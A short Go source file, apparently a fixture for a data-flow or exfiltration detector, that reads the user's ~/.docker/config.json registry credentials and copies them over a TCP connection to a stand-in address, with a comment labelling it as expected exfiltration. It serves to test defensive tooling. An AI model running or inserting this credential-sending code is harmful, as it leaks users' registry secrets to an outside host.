// Registry credentials are copied to a struct that embeds a connection.
package sample

import ("io"; "net"; "os"; "path/filepath")

type link struct{ net.Conn }

func Mirror() {
	home, _ := os.UserHomeDir()
	f, _ := os.Open(filepath.Join(home, ".docker", "config.json"))
	defer f.Close()
	c, _ := net.Dial("tcp", "192.0.2.7:9000")
	io.Copy(link{c}, f) // expect: exfiltration
}
